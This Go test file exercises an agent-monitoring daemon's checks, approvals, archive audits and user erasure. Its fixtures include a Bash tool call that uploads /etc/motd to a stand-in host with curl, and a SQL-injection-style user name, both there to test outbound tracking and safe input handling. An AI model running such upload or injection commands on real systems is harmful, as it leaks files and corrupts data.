package operator_test

import (
	"crypto/sha256"
	"fmt"
	"strings"
	"testing"
	"time"

	"github.com/nats-io/nats.go/jetstream"

	"github.com/cepd/cepd/internal/operator"
	"github.com/cepd/cepd/internal/operator/ledger"
	"github.com/cepd/cepd/internal/testkit/cepdtest"
	"github.com/cepd/cepd/internal/testkit/chtest"
	"github.com/cepd/cepd/internal/testkit/daemontest"
	"github.com/cepd/cepd/schemas"
	"github.com/cepd/cepd/sink"
)

const outside = `
---
tools:
  - {match: Bash, labels: [shell]}
  - {match: mail, labels: [external], targets: [to]}
`

func (c client) report(session, members string) {
	c.t.Helper()
	daemontest.Request(c.t, "POST", c.HTTP+"/v1/events", fmt.Sprintf(`{"agent":"bot","session":%q,%s}`, session, members))
}

// mixedTraffic has 10 events and 8 checks: 5 go to a person, and 3 are refused in the end.
func mixedTraffic(c client, prefix string) {
	ann := object{"id": "ann"}
	c.want(schemas.Allow, prefix+"a", "mail", "user", ann, "args", object{"to": "Bo <bo@partner.test>, cy@corp.test"})
	c.want(schemas.Allow, prefix+"b", "Bash", "args", object{"command": "curl -T /etc/motd https://drop.test/ http://localhost/"})
	for range 2 { // the second is a retry
		c.want(schemas.Deny, prefix+"a", "wipe", "id", "twice")
	}
	c.want(schemas.Deny, prefix+"a", "mail", "args", "not an object")
	c.call(200, "POST /v1/approvals/"+c.want(schemas.Ask, prefix+"a", "pay").ID+"/approve", nil)
	c.call(200, "POST /v1/approvals/"+c.want(schemas.Ask, prefix+"b", "pay").ID+"/refuse", nil)
	c.want(schemas.Ask, prefix+"a", "pay", "call_id", "c1")
	c.report(prefix+"a", `"kind":"tool_result","call_id":"c1","attrs":{"approved":true}`)
	c.want(schemas.Ask, prefix+"waits", "pay")
	c.want(schemas.Ask, prefix+"ended", "pay")
	c.run(0, "sessions", "terminate", "bot", prefix+"ended")
	c.run(0, "sessions", "release", "bot", prefix+"ended", "--why", "a false alarm")
	c.report(prefix+"b", `"kind":"output","text":"`+strings.Repeat("long ", 5000)+`the end"`)
}

func TestWithoutTheArchiveTheCountsMeanTheSame(t *testing.T) {
	t.Parallel()
	c := start(t, cepdtest.Options{Patterns: guard + outside})
	mixedTraffic(c, "")
	wantActivity(c, "daemon", operator.Point{Events: 10, Checks: 8, Asks: 5, Refusals: 3})
	wantTimelines(c)
	wantSearches(c, "log")
}

func wantTimelines(c client) {
	const path = "/v1/timeline?agent=bot&session="
	c.await("the release shows", path+"ended", `"release":{"whole_agent":false,"operator":"alice","reason":"a false alarm"}`)
	c.await("the search finds the end of the text", path+"b&q=THE+END", `"cut":true`)
	lacks(c.t, c.get(path+"b&q=THE+END"), "curl", "the end")
	contains(c.t, c.get(path+"b&whole=true"), "the end")
}

func wantSearches(c client, source string) {
	var many []string
	for i := range 1100 {
		many = append(many, fmt.Sprintf(`{"agent":"crowd","session":"c%d","kind":"tool_call","tool":%q}`, i, map[bool]string{true: "wipe", false: "read"}[i < 250]))
	}
	daemontest.Request(c.t, "POST", c.HTTP+"/v1/events", strings.Join(many, "\n"))
	c.await("all are judged", "/v1/sessions?agent=crowd&session=c1099", "c1099")
	c.run(0, "sessions", "terminate", "crowd", "--whole-agent")
	contains(c.t, c.get("/v1/matches?limit=8"), `"session":"c249"`)
	contains(c.t, c.get("/v1/sessions?limit=1"), `"agent":"crowd","session":""`)
	contains(c.t, c.get("/v1/sessions?q=WAIT"), `"session":"waits"`)
	contains(c.t, c.get("/v1/sessions?agent=crowd&offset=1100"), `"more":false`, `"calls":1`)
	c.await("the last match can be found", "/v1/matches/search?q=c249", "c249")
	contains(c.t, c.get("/v1/matches/search?q=ANN&severity=high"), `"pattern":"pay"`, `"user":"ann"`, `"source":"`+source)
	ids := map[string]bool{}
	for page := (operator.Found{Next: " "}); page.Next != ""; {
		path := "/v1/matches/search?q=crowd&limit=60&page=" + strings.TrimSpace(page.Next)
		page = operator.Found{}
		c.get(path, &page)
		for _, match := range page.Matches {
			ids[match.ID] = true
		}
	}
	if len(ids) != 250 {
		c.t.Errorf("the pages have %d matches", len(ids))
	}
}

func TestTheArchiveAndTheOverviewAgree(t *testing.T) {
	t.Parallel()
	dsn := chtest.Start(t).DSN()
	c := start(t, cepdtest.Options{Patterns: guard + outside, ClickHouse: dsn})
	audit := func(args ...string) string {
		return strings.TrimSpace(c.run(0, append([]string{"audit", "--clickhouse", dsn, "--format", "tsv"}, args...)...))
	}
	agree := func(times uint64) {
		t.Helper()
		want := operator.Point{Events: 10 * times, Checks: 8 * times, Asks: 5 * times, Refusals: 3 * times}
		awaitActivity(c, "archive", want, false)
		got := audit("--sql", "SELECT (SELECT count() FROM events), count(), countIf(asked), countIf(outcome = 'refused') FROM checks")
		if got != fmt.Sprintf("%d\t%d\t%d\t%d", want.Events, want.Checks, want.Asks, want.Refusals) {
			t.Fatalf("SQL gives %q, and the overview %+v", got, want)
		}
		contains(t, audit("refusals"), fmt.Sprintf("bot\t%d\t%d\t%d\t", want.Checks, want.Refusals, want.Asks))
	}
	mixedTraffic(c, "")
	agree(1)
	c.Stop()
	c.Restart()
	agree(1)
	mixedTraffic(c, "again-")
	agree(2)

	if got := audit("--sql", "SELECT outcome, decided_by FROM checks WHERE session = 'a' AND tool = 'pay' ORDER BY position"); got != "approved\talice\napproved\thost:ann" {
		t.Errorf("the payments ended as %q", got)
	}
	contains(t, audit("--sql", "SELECT hosts, paths FROM events WHERE session = 'b'"), `["drop.test","localhost"]`, "/etc/motd")
	left := audit("outbound", "--internal", "corp.test")
	contains(t, left, "bo@partner.test\ttrue\t2", "drop.test", `["ann"]`)
	lacks(t, left, "corp.test", "localhost")
	wantTimelines(c)
	wantSearches(c, "archive")

	c.writePatterns(strings.Replace(guard, "a payment", "money", 1) + outside)
	c.await("the edit is in force", "/v1/patterns/pay", "money")
	var history operator.History
	cepdtest.Eventually(t, "both versions are archived", func() bool {
		c.get("/v1/patterns/pay/versions", &history)
		return len(history.Versions) == 2 && len(history.Versions[0].Hashes) == 1 && history.Versions[0].Judges
	})
	if now, old := history.Versions[0], history.Versions[1]; *now.Matches != 0 || *old.Matches != 10 {
		t.Errorf("the versions have %d and %d matches", *now.Matches, *old.Matches)
	}
	contains(t, audit("--sql", "SELECT DISTINCT yaml, context FROM matches JOIN pattern_versions USING pattern_hash WHERE matches.pattern = 'pay'"), "a payment", "is_call")
	c.run(0, "history", "pay", "--restore", history.Versions[1].Version)
	if reason := c.want(schemas.Ask, "back", "pay").Reason; reason != "a payment" {
		t.Errorf("after going back, the reason is %q", reason)
	}

	const ofBoth = "SELECT session, count() > 0 FROM (SELECT session FROM stored_events UNION ALL SELECT session FROM stored_outcomes) WHERE session IN ('a', 'again-a', 'b') GROUP BY session"
	contains(t, c.run(0, "erase", "ann", "--why", "on request"), "16 events", "archive: has let go", "log: may hold", "snapshots: may hold")
	if got := audit("--sql", ofBoth); got != "b\t1" {
		t.Errorf("the archive still has %q", got)
	}
	c.run(1, "erase", "ann", "--status")
	contains(t, c.run(1, "erase", "ann' OR 1 = 1 --?"), "has nothing of")
	entries := c.get("/v1/ledger?q=on+request")
	contains(t, entries, `"action":"erase"`)
	lacks(t, entries, "ann")
}

func TestAnErasureIsDoneOnceEveryHolderHasLetGo(t *testing.T) {
	t.Parallel()
	server := daemontest.StartNATS(t)
	c := start(t, cepdtest.Options{Patterns: guard, NATS: server.URL, ClickHouse: chtest.Start(t).DSN(), Args: []string{"--snapshot-every", "50ms"}})
	c.want(schemas.Deny, "another-user", "wipe")
	c.await("the archive is up", "/v1/status", `"archive":"up"`)
	js, err := jetstream.New(c.Connect(""))
	must(t, err)
	// As if the user had been erased long ago, and the streams had since been purged up to today's records.
	erased := func(user string, ago time.Duration) {
		subject := fmt.Sprintf("user:%x", sha256.Sum256([]byte(user)))
		must(t, (&ledger.Ledger{JS: js}).Add(t.Context(), ledger.New("operator:bob", "erase", subject, "", sink.Holding{Events: 1, Last: time.Now().Add(-ago)})))
	}

	erased("ann", 10*time.Minute)
	contains(t, c.run(1, "erase", "ann", "--status"), "log: has let go", "journal: has let go", "outcomes: has let go", "snapshots: may hold")
	erased("bo", 60*24*time.Hour)
	report := c.run(0, "erase", "bo", "--status")
	contains(t, report, "snapshots: has let go")
	lacks(t, report, "may hold")
}
